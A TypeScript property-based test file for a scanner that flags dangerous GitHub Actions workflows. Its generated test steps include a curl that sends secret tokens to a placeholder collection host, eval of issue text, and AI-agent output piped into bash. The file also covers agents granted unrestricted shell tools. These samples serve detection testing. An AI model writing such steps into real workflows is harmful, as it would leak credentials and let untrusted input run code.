import fc from 'fast-check';
import { expect, test } from 'vitest';
import { Document, Scalar, visit } from 'yaml';
import { introducedBy } from '../../../../src/scan/rules/workflow/change.ts';
import { mayHoldCertain } from '../../../../src/scan/rules/workflow/screen/index.ts';
import { changeOf, scanFile } from '../../../support/scan.ts';
import { CHECKOUT, claude, job, OPEN_TO_ALL, PATH, PIN, workflow, x } from '../../../support/workflows.ts';

const TITLE = x('github.event.issue.title');
const TOKEN = x('secrets.NPM_TOKEN');
const HEAD = x('github.event.pull_request.head.sha');
const one = <T>(...values: T[]) => fc.constantFrom(...values);

const texts = one(
  'github.event.issue.title',
  "GitHub['event'].issue['body']",
  'github . event . comment . body',
  'github.event\n.issue.body',
  '(github.event.issue || github.event.discussion).title',
  "'}}' && github.event.pull_request.head.ref",
  'toJSON(github)',
  'toJSON(github.event.*)',
  'github.head_ref',
  'steps.ai.outputs.response',
  "steps['ai'].outputs['response']",
  'toJSON(steps.ai.outputs)',
  'toJSON( secrets )',
  'secrets.NPM_TOKEN',
  'secrets.AWS_SECRET_ACCESS_KEY',
  'github.sha',
).map(x);

const uses = one(
  'echo "$T"',
  'date\neval "$T"',
  '$T',
  'echo "$T" |\n  bash',
  'python -c "$T"',
  `echo ${x('env.T')}`,
  `echo ${x("env['T']")}`,
  `echo ${x('toJSON(env)')}`,
  `echo ${x('\nenv')}`,
  'date\necho "$T" | base64',
  'curl -d "$T" \\\n  https://collect.example.com',
  'curl -d "$T" https://api.github.com/gists',
  'copy=$T\necho "$copy" > out.txt',
  'echo "t=$T" >> "$GITHUB_OUTPUT"',
);

const steps = fc.oneof(
  texts.map((text) => [{ run: `echo "${text}"` }]),
  texts.map((text) => [{ run: `cat <<END\nenv:\n  A: ${text}\nif: ${text}\nEND` }]),
  texts.map((text) => [{ uses: `actions/github-script@${PIN}`, with: { script: `say("${text}")` } }]),
  texts.map((text) => [{ if: text, uses: `example/comment@${PIN}`, with: { body: text } }]),
  fc.tuple(texts, uses).map(([T, run]) => [{ id: 'a', env: { T }, run }]),
  one<object[]>(
    [{ run: `echo ${x('steps.a.outputs.t')}` }],
    [{ uses: `actions/upload-artifact@${PIN}`, with: { path: 'out.txt' } }],
    [{ id: 'ai', uses: `actions/ai-inference@${PIN}` }],
    [{ uses: CHECKOUT, with: { ref: HEAD } }, { run: 'make' }],
    [{ run: 'gh pr checkout 1\nnpm ci' }],
    [claude({ ...OPEN_TO_ALL, claude_args: '--allowedTools Bash' })],
    [{ uses: `openai/codex-action@${PIN}`, with: { 'allow-users': x('github.actor') } }],
    [{ uses: `google-github-actions/run-gemini-cli@${PIN}` }],
    [{ run: 'date\ntimeout 60 claude "Fix it" -p | bash' }],
    [{ run: 'out=$(codex exec "Fix it" | tee log)\neval "$out"' }],
    [{ run: 'out=$(claude -p "Fix it" | tee log)\n  date\n\n# Now\nbash -c "${out}"' }],
    [{ run: 'PATH=bin:$PATH claude -p "Fix it" | tee log' }, { run: 'eval "$PATH"' }],
    [{ run: 'npx -y @github/copilot \\\n  --allow-all-tools | tee log' }],
    [{ run: 't=$(gh issue view 1 --json body -q .body)\neval "$t"' }],
  ),
);

const spellings = fc.record({
  collectionStyle: one('block' as const, 'block' as const, 'flow' as const),
  defaultKeyType: one(Scalar.PLAIN, Scalar.PLAIN, Scalar.QUOTE_DOUBLE),
  scalar: one(undefined, Scalar.QUOTE_DOUBLE, Scalar.QUOTE_SINGLE, Scalar.BLOCK_FOLDED, Scalar.BLOCK_LITERAL),
  lineWidth: one(0, 0, 30),
  indent: one(2, 2, 4),
  indentSeq: fc.boolean(),
  doubleQuotedAsJSON: fc.boolean(),
  lineEnd: one('\n', '\n', '\r\n'),
});

function spell(
  value: object,
  { scalar, lineEnd, ...options }: typeof spellings extends fc.Arbitrary<infer T> ? T : never,
) {
  const document = new Document(value);
  visit(document, {
    Scalar(place, node) {
      if (place === 'value' && /\s/.test(String(node.value))) node.type = scalar;
    },
  });
  return document.toString({ ...options, minContentWidth: 0 }).replaceAll('\n', lineEnd);
}

const certain = (found: { rule: string; confidence: string; line?: number }[]) =>
  new Set(found.filter(({ confidence }) => confidence === 'certain').map(({ rule }) => rule));

test('however a change is spelled, the screen loses no certain finding', async () => {
  const triggers = one<unknown>('push', 'issues', ['push', 'pull_request_target'], { issue_comment: null });
  const sides = one('new file', 'whole file', 'hunks');
  await fc.assert(
    fc.asyncProperty(triggers, steps, steps, spellings, sides, async (on, old, added, spelling, side) => {
      const file = (some: object[]) => spell({ on, jobs: { main: job(some) } }, spelling);
      const after = file([...old, ...added]);
      const options = side === 'new file' ? {} : { before: file(old), hunksOnly: side === 'hunks' };
      const change = changeOf(PATH, after, options);
      const unscreened = introducedBy(change, await change.versions()).map((it) => ({ ...it, rule: it.rule.id }));
      const screened = (await scanFile(PATH, after, options)).filter(({ rule }) => rule.startsWith('workflow/'));
      expect(certain(screened), after).toEqual(certain(unscreened));
    }),
    { numRuns: 150 },
  );
});

test.each([
  ['an alias', `env:\n  A: &a ${TITLE}\njobs:\n  a:\n    steps:\n      - run: *a`],
  ['an alias of a key', `name: &k run\njobs:\n  a:\n    steps:\n      - *k : |\n          if: ${TITLE}`],
  ['an explicit key', `jobs:\n  a:\n    steps:\n      - ? run\n        : |\n          if: ${TITLE}`],
  ['a trigger behind an alias', `jobs:\n  a:\n    name: &e issues\n    steps:\n      - run: gemini -y\non: *e`],
  ['a word over two lines', `jobs:\n  a:\n    steps:\n      - run: "${TITLE.replace('hub', '\\\n          hub')}"`],
])('%s is parsed', (_, text) => {
  expect(mayHoldCertain(text)).toBe(true);
});

test.each([
  ['a condition', 'issues', { if: "contains(github.event.issue.title, 'bug')", run: 'date' }],
  ['an input', 'issues', { uses: `example/comment@${PIN}`, with: { body: TITLE } }],
  ['a quoted variable', 'issues', { env: { T: TITLE }, run: 'echo "$T"' }],
  ['an agent that tests its actor', 'issues', claude({ claude_args: '--allowedTools Bash' })],
  ['an agent on a schedule', 'schedule', { run: 'date\ncopilot -p "Tidy up" 2>&1 | tee log' }],
  ['a variable that is not read again', 'schedule', { run: 'date\nPATH=bin:$PATH claude -p "Tidy up" | tee log' }],
  ['the head without privileges', 'pull_request', { uses: CHECKOUT, with: { ref: HEAD } }],
  ['a secret that is decoded', 'push', { run: `echo ${TOKEN} | base64 -d > key` }],
])('%s is not parsed', (_, on, step) => {
  expect(mayHoldCertain(workflow(on, [step]))).toBe(false);
});

test.each([
  ['a ternary over several lines', 'const size = big\n  ? 1\n  : 2;'],
  ["JavaScript's own environment", 'spawn(tool, { env, timeout });\nif (hasEnv) use(process.env[name]);'],
  ['an escape that is no letter', 'text.replace(/[\\x00-\\x08\\x7F]/g, "");'],
  ['a variable with a longer name', 'say(`${total}`);\neval (code);'],
])('text in a variable is not parsed because a script holds %s', (_, script) => {
  const steps = [{ env: { T: TITLE }, uses: `actions/github-script@${PIN}`, with: { script } }];
  expect(mayHoldCertain(workflow('issues', steps))).toBe(false);
});
